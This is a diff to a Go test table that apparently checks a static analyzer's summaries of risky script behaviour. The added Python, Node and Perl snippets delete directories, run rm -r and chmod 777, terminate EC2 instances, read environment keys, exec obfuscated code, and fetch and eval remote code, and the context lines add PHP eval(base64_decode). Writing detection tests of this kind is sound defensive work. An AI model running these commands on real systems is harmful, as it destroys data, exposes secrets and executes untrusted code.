@@ -71,6 +71,18 @@ var programs = [][3]string{
 	{"perl", `unlink glob "/a/*"; rmtree("$ENV{HOME}/b")`, "delete /a/*; delete -r ~/b"},
 	{"perl", `s/system('id')/x/g; open(F, ">", "a"); open G, ">>b"`, "write a; append b"},
 	{"php", `$d = "/a"; shell_exec("rm -r " . $d); eval(base64_decode($x));`, "run rm -r /a; evaluate"},
+	{"python", "def wipe(p):\n  shutil.rmtree(p)\nwipe('/a')\nwipe('/b')", "delete -r /a; delete -r /b"},
+	{"python", "D: str = os.path.dirname('/a/b')\nlist(map(shutil.rmtree, [D]))", "delete -r /a/b/.."},
+	{"python", "for f in os.listdir('a'):\n  if f.endswith('.log'): os.remove(f)", "delete a/*.log"},
+	{"python", "for f in os.listdir('a'):\n  if not f.endswith('.log'): os.remove(f)", "delete a/*"},
+	{"python", "for f in os.listdir('a'):\n  if f.endswith('.log'): continue\n  os.remove(f)", "delete a/*"},
+	{"python", `c = Client(key=os.environ["KEY"]); print(c.models(), sorted(os.environ), "set" if os.getenv("A") else "no")`, "env KEY; env; env A"},
+	{"python", `boto3.client("ec2").terminate_instances(InstanceIds=ids)`, "run aws ec2 terminate-instances"},
+	{"python", `subprocess.run(["rm", "-r"] + ["/a"]); os.chmod("/b", 0o777)`, "run rm -r /a; run chmod 777 /b"},
+	{"python", `exec(")(di"[::-1])`, "evaluate"},
+	{"node", `const {rmSync: r} = require('fs'), d = '/a'; r(d); console.log(!!process.env.A, process.env.B ? 1 : 0)`, "delete /a; env A; env B"},
+	{"node", `fetch('https://x.test').then(r => r.text()).then(eval)`, "send https://x.test; evaluate"},
+	{"perl", `my $d = "/b"; unlink </a/*>; rmtree $d`, "delete /a/*; delete -r /b"},
 	{"cobol", `system("id")`, ""},
 }
 
